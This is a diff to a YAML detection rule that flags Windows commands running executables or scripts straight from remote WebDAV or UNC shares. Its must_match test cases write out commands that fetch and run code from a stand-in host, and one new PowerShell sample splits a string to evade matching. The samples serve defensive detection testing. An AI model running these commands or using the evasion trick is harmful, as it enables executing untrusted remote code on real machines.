@@ -407,8 +407,7 @@ rules:
     match:
       any:
         - command: '*'
-          written: ['*@ssl*\*.exe', '*@<number>\*.exe', '*@ssl*\*.bat', '*@<number>\*.bat', '*@ssl*\*.cmd', '*@<number>\*.cmd']
-          without: '*@*'
+          path: ['*@ssl*\*.exe', '*@<number>\*.exe', '*@ssl*\*.bat', '*@<number>\*.bat', '*@ssl*\*.cmd', '*@<number>\*.cmd']
         - any:
             - run: '*'
             - start: '*'
@@ -428,13 +427,16 @@ rules:
                 - command: *starters
                   with: *runnable
                 - command: '*'
-                  written: '*.bat|*.cmd|*.ps1|*.vbs|*.js|*:\*.exe|.\*.exe'
+                  path: '*.bat|*.cmd|*.ps1|*.vbs|*.js|*:\*.exe|.\*.exe'
                   without: use|pushd
           within: 2
     must_match:
       - cmd /c pushd \\files.example@8080\a & start b.cmd & popd
       - 'cmd /c net use Z: https://files.example/a & Z:\b.exe'
       - \\files.example@SSL\a\b.exe
+      - >-
+        $a = 'net use Z: https://files.example/a & Z:\b.exe'; cmd /c $a
+      - $a = '\\files.example@S' + 'SL\a\b.exe'; & $a
       - wscript \\files.example@5000\a\b.js
     must_not_match:
       - cmd /c pushd \\files.example\a & start b.cmd & popd
